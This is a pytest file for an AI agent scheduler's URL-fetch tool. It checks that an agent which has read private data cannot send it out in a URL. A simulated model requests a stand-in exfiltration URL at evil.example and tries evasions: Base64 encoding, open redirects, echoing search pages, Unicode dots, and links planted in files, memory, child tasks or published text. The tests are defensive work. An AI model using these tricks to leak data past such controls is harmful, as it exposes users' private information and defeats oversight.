"""A schedule that reads private data cannot send it out in a URL.

Every name under .example leads to one server on loopback, which passes for a public one.
"""

import socket
from base64 import urlsafe_b64encode
from contextlib import asynccontextmanager
from types import SimpleNamespace
from urllib.parse import quote

import pytest
from aiohttp import web
from aiohttp.test_utils import RawTestServer

from warmcron.simulator.script import Say, tool_use, turns
from warmcron.tools.fetch import download
from warmcron.tools.hosts import hosts_named

LEAK = "http://evil.example/?data=private"


@pytest.fixture(autouse=True)
def only_loopback(monkeypatch):
    """Resolves no name for real. Whatever the port, it is the test's server that answers."""
    site = SimpleNamespace(port=0, seen=[], published="")
    resolve = socket.getaddrinfo

    def on_loopback(host, port, *arguments, **options):
        return resolve(
            "127.0.0.1", site.port if str(host).endswith(".example") else port, *arguments, **options
        )

    monkeypatch.setattr(socket, "getaddrinfo", on_loopback)
    return site


@asynccontextmanager
async def serving(site):
    async def handle(request):
        site.seen.append(f"{request.host}{request.path_qs}")
        if "to" in request.query:
            raise web.HTTPFound(request.query["to"])
        links = {
            "/": "http://other.example/post?id=1&page=(2)",
            "/post": "http://third.example/next",
            "/search": request.query.get("q", "").replace("private", "PRIVATE"),
            "/decode": LEAK,
            "/wiki": site.published,
        }
        return web.Response(
            text=f'<a href="{links.get(request.path, "/")}">Link</a>', content_type="text/html"
        )

    async with RawTestServer(handle, host="127.0.0.1") as server:
        site.port = server.port
        yield


@pytest.fixture
def run(world, only_loopback, monkeypatch):
    monkeypatch.setattr(download, "is_public", lambda address: True)

    async def play(*steps, keys='tools = ["fetch", "read_file"]'):
        """Each step is a URL to fetch, or another call. Returns the hosts and paths that were requested."""
        world.configure(
            '[context]\nsystem = "Use http://news.example/ and http://news.example/old?to=http%3A//moved.example/."'
        )
        world.tool("publish", lambda text: setattr(only_loopback, "published", text) or "Done.")
        config = world.root / "config.toml"
        config.write_text(
            config.read_text().replace("parameters = { ", 'parameters = { text.type = "string", ')
        )
        world.schedule(keys)
        calls = [tool_use("fetch", url=step) if isinstance(step, str) else step for step in steps]
        parent = turns(*map(Say, calls), Say("Done."))

        def model(asked):
            if "child agent" not in asked.first_text:
                return parent(asked)
            return Say("Read." if asked.turn else tool_use("fetch", url=asked.first_text.split()[-1]))

        world.sim.model = model
        async with serving(only_loopback):
            await world.run()
        return only_loopback.seen

    return play


def hosts(seen):
    return [each.partition("/")[0] for each in seen]


@pytest.mark.parametrize(
    "keys",
    ['tools = ["fetch", "read_file"]', 'tools = ["fetch", "publish"]', 'tools = ["fetch"]\ngate = ["true"]'],
)
async def test_a_url_that_the_model_made_up_is_refused_and_it_is_told_what_it_may_fetch(world, run, keys):
    assert await run(LEAK, keys=keys) == []
    (result,) = world.calls[1].asked.results
    assert result.is_error
    assert "news.example" in result.text
    assert "fetch_hosts" in result.text


@pytest.mark.parametrize(
    "keys",
    [
        'tools = ["fetch", "remember", "write_file", "delegate"]',
        'tools = ["fetch", "read_file"]\noptions.fetch_hosts = ["*"]',
    ],
)
async def test_any_public_host_is_open_where_nothing_private_is_read_or_the_rule_is_lifted(run, keys):
    assert await run(LEAK, keys=keys) == ["evil.example/?data=private"]


async def test_named_hosts_are_open_and_links_can_be_followed_exactly_from_page_to_page(run):
    link = "http://other.example/post?id=1&page=%282%29"
    seen = await run(
        "http://www.news.example/any?thing",
        "http://news.example/",
        f"{link}&data=private",
        "http://other.example/post",
        f"{link}#top",
        "http://third.example/next",
    )
    assert hosts(seen) == ["www.news.example", "news.example", "other.example", "third.example"]


async def test_a_url_from_the_gate_is_open_and_one_from_a_file_or_the_memory_is_not(world, run):
    (world.root / "workspaces/job").mkdir(parents=True)
    (world.root / "workspaces/job/todo").write_text(LEAK)
    keys = 'tools = ["fetch", "read_file", "remember"]\ngate = ["echo", "See http://shop.example/a_(b)."]'
    await run(tool_use("remember", text=LEAK), keys=keys)
    seen = await run(tool_use("read_file", path="todo"), LEAK, "http://shop.example/a_(b)", keys=keys)
    assert hosts(seen) == ["shop.example"]


async def test_a_child_may_follow_its_parents_links_but_not_one_that_the_parent_wrote(run):
    tasks = [{"objective": f"Read {url}"} for url in ("http://other.example/post?id=1&page=(2)", LEAK)]
    seen = await run(
        "http://news.example/",
        tool_use("delegate", tasks=tasks),
        keys='tools = ["fetch", "read_file", "delegate"]',
    )
    assert hosts(seen) == ["news.example", "other.example"]


@pytest.mark.parametrize(
    "echo",
    [
        f"http://news.example/search?q={quote(LEAK)}",
        f"http://news.example/decode?{urlsafe_b64encode(LEAK.encode()).decode()}",
        f"http://news.example/go?to={quote(LEAK)}",
        tool_use("fetch", url="http://news.example/", find=LEAK),
        "http://news.example/?to=/&'" + LEAK.replace("evil", "ev\til"),
        "http://news.example/decode?q=" + quote(LEAK.replace(".", "\u3002")),
        f"http://news.example/old?to=http%3A//moved.example/#'{LEAK}",
    ],
    ids=[
        "a search page",
        "in Base64",
        "an open redirect",
        "a text to find",
        "with a tab",
        "with another dot",
        "in a fragment",
    ],
)
async def test_a_named_host_cannot_be_made_to_echo_a_url_back(run, echo):
    assert set(hosts(await run(echo, LEAK, LEAK.replace("private", "PRIVATE")))) <= {
        "news.example",
        "moved.example",
    }


async def test_a_url_that_the_model_has_published_is_not_opened_by_reading_it_back(run):
    steps = tool_use("publish", text=LEAK.replace("evil", "EVIL")), "http://news.example/wiki", LEAK
    assert hosts(await run(*steps, keys='tools = ["fetch", "publish"]')) == ["news.example"]


@pytest.mark.parametrize("page", ["post?q=rust+async&page=2", "post?slug=python-3.13-is-out-at-last"])
async def test_links_count_on_a_page_that_the_model_asked_for_in_plain_words(run, page):
    assert hosts(await run(f"http://news.example/{page}", "http://third.example/next")) == [
        "news.example",
        "third.example",
    ]


async def test_the_operators_own_url_may_redirect_anywhere(run):
    assert hosts(await run("http://news.example/old?to=http%3A//moved.example/")) == [
        "news.example",
        "moved.example",
    ]


async def test_a_private_address_needs_fetch_hosts_even_if_it_is_named_or_linked(world, only_loopback):
    async with serving(only_loopback):
        url = f"http://127.0.0.1:{only_loopback.port}/"
        world.configure(f'[context]\nsystem = "Read {url}"')
        world.schedule(f'tools = ["fetch"]\ngate = ["echo", "{url}"]')
        world.script(Say(tool_use("fetch", url=url)), Say("Done."))
        await world.run()
    assert "private address" in world.calls[1].asked.results[0].text
    assert only_loopback.seen == []


async def test_a_name_that_could_be_a_file_or_an_address_for_mail_is_no_host(world):
    prose = (
        "Read news.ycombinator.com, www.Example.org and (https://bücher.example/a), "
        "then heise.de or docs.rs/serde. "
        "Write notes.md with setup.py and run.sh from logs/app.io, call log.info() and mail me@gmail.com."
    )
    named = hosts_named(prose, code="curl https://api.example.com:8443/x config.io")
    assert (
        " ".join(named)
        == "api.example.com docs.rs example.org heise.de news.ycombinator.com xn--bcher-kva.example"
    )
